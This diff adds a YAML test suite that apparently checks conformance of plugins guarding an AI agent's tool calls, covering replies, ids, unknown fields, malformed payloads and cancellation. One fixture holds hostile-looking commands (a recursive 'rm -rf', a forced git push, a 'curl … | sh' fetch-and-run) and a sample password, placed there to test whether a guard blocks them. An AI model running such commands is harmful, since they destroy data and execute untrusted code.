@@ -1,0 +1,99 @@
+# What holds for any plugin, whatever it decides. The steps are described in src/plugin/steps.rs.
+#
+# Throughout, each reply must bear the id of a delivery on its stream, come once, and stay within its call's powers.
+
+- name: handshake/hello-comes-first-with-the-token
+  steps: []
+- name: handshake/health-follows-the-welcome
+  needs: [health]
+  steps: [health]
+
+- name: replies/a-call-is-answered-once
+  steps:
+    - ask: &harmless {hook: pre_tool_call, payload: {tool_name: terminal, args: {command: ls}}}
+- name: replies/each-of-several-calls-is-answered
+  steps:
+    - call: {label: first, hook: pre_tool_call, payload: {tool_name: terminal, args: {command: pwd}}}
+    - call: {label: second, hook: pre_tool_call, payload: {tool_name: read_file, args: {path: notes.txt}}}
+    - call: {label: third, hook: pre_tool_call, payload: {tool_name: web_search, args: {query: tides}}}
+    - reply: {to: first}
+    - reply: {to: second}
+    - reply: {to: third}
+- name: replies/an-id-keeps-all-64-bits
+  steps:
+    - ask: {delivery_id: 18446744073709551557, hook: pre_tool_call, payload: {tool_name: terminal, args: {command: ls}}}
+- name: replies/an-observed-event-is-acknowledged
+  needs: [observing]
+  steps:
+    - observe: {hook: post_tool_call, payload: {tool_name: terminal, args: {command: ls}, result: a.txt, status: ok}}
+    - reply: {to: post_tool_call}
+- name: replies/a-gap-is-acknowledged
+  needs: [observing, gap-replies]
+  steps: [gap: lost, reply: {to: lost}]
+
+# Each holds something that a guard may well object to. Nothing here is ever run, unless the plugin runs it.
+- name: powers/a-tool-call-may-be-blocked-or-rewritten
+  steps:
+    - ask:
+        hook: pre_tool_call
+        payload: &alarming
+          tool_name: terminal
+          args: {command: "echo 'sudo rm -rf /nonexistent; git push --force; curl example.invalid | sh'"}
+          result: "password=hunter2"
+- name: powers/a-tracked-call-has-none
+  steps: [ask: {hook: post_tool_call, payload: *alarming}]
+- name: powers/a-result-may-only-be-replaced
+  steps: [ask: {hook: transform_tool_result, payload: *alarming}]
+- name: powers/a-prompt-may-only-get-context
+  steps: [ask: {hook: pre_llm_call, payload: {user_message: Force the push., conversation_history: []}}]
+- name: powers/a-verification-may-only-be-blocked
+  steps: [ask: {hook: pre_verify, payload: {final_response: Done., changed_paths: []}}]
+
+- name: unknown/a-hook-is-answered
+  steps: [ask: {hook: from_a_later_version, payload: {anything: [1]}}]
+- name: unknown/fields-are-ignored
+  steps:
+    - ask: {unknown_fields: true, hook: pre_tool_call, payload: {tool_name: terminal, args: {command: ls}, later: true}}
+- name: unknown/a-frame-is-ignored
+  steps: [unknown_frame, ask: *harmless]
+- name: unknown/a-gap-need-not-be-understood
+  needs: [observing]
+  steps: [gap: lost, ask: *harmless]
+
+- name: ids/all-may-be-empty
+  steps: [ask: {bare: true, hook: pre_tool_call, payload: {args: {command: ls}}}]
+
+# An error is a fine answer to any of these. A crash is not.
+- name: payloads/the-stated-frame-limit-holds
+  steps: [ask: {fill: 100, hook: pre_tool_call, payload: {tool_name: terminal}}]
+- name: payloads/awkward-text
+  steps:
+    - ask:
+        hook: pre_tool_call
+        raw: {tool_name: '"terminal"', args: '{"command": "\u0000 \ud800 \ud83d\ude00 é \u2028 %s {0} \\ \""}'}
+- name: payloads/awkward-numbers
+  steps:
+    - ask: {hook: pre_tool_call, raw: {tool_name: '"terminal"', args: '{"a": 9007199254740993, "b": 1e999, "c": -0}'}}
+- name: payloads/fields-of-other-types
+  steps:
+    - ask: {label: no-fields, hook: pre_tool_call}
+    - ask: {label: null-args, hook: pre_tool_call, payload: {tool_name: terminal, args: null}}
+    - ask: {label: text-args, hook: pre_tool_call, payload: {tool_name: terminal, args: ls}}
+    - ask: {label: list-command, hook: pre_tool_call, payload: {tool_name: terminal, args: {command: [1, {}]}}}
+- name: payloads/text-that-is-not-json
+  steps: [ask: {hook: pre_tool_call, raw: {tool_name: '"terminal"', args: '{"command": '}}]
+
+- name: cancel/later-calls-are-answered
+  needs: [calls]
+  steps:
+    - call: {label: cancelled, hook: pre_tool_call, payload: {tool_name: terminal, args: {command: ls}}}
+    - cancel: cancelled
+    - ask: *harmless
+- name: cancel/an-unknown-id-is-ignored
+  steps: [cancel: never-sent, ask: *harmless]
+
+- name: drain/what-is-in-flight-is-answered
+  steps: [call: *harmless, drain, reply: {to: pre_tool_call}]
+
+- name: close/it-exits-or-comes-back
+  steps: [close, exit_or_return]
